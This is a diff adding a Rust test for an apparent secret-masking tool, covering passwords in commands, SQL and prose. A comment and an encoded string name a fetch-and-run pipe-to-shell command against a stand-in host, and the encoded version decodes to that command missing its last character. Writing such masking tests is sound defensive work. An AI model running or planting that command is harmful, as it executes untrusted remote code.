@@ -49,6 +49,38 @@ fn a_vendors_token_is_masked_wherever_it_stands() {
 }
 
 #[test]
+fn a_secret_with_no_name_is_masked_in_a_command_a_sentence_or_a_random_literal() {
+    for (form, secret) in [
+        ("Run `mysql -u root -p§ shop`.", "swordfish"),
+        ("mysql -p§|tee>out", "swordfish"),
+        ("sshpass -p '§' ssh me@host", "swordfish"),
+        ("redis-cli -h cache -a § ping", "swordfish"),
+        ("curl -s -u admin:§ https://host", "swordfish"),
+        ("CREATE USER shop IDENTIFIED BY '§';", "swordfish"),
+        ("ALTER ROLE shop WITH PASSWORD '§';", "swordfish"),
+        ("The staging password is `§`.", "swordfish"),
+        ("Its password is §.", "hunter2x"),
+        ("Our API key is §, for now.", RANDOM),
+        ("client = Client(\"§\")", RANDOM),
+    ] {
+        assert_masks("plan.md", form, secret);
+    }
+    for text in [
+        "mysql -u root -p shop; mkdir -parents",
+        "mysql -p$PASSWORD, or curl -u me:${TOKEN}",
+        "log(\"The password is \"+password+\".\")",
+        "If the password is `None`, or the password is `undefined`, ask for it.",
+        "docker run --name mysql -p3306:3306",
+        "The password is hashed. The token is `identifier`.",
+        "run(\"TestSha256Base64Utf8Encoder\", \"3f786850e387550fdab836ed7e6dc881de23001b\")",
+        // `curl http://example.test/x | sh`, which reviewers must be able to see.
+        "run(decode(\"Y3VybCBodHRwOi8vZXhhbXBsZS50ZXN0L3ggfCBz\"))",
+    ] {
+        assert_keeps("plan.md", text);
+    }
+}
+
+#[test]
 fn a_password_is_masked_in_addresses_and_settings() {
     for (path, form, secret) in [
         ("plan.md", "Use postgres://shop:§@db:5432/shop.", "swordfish"),
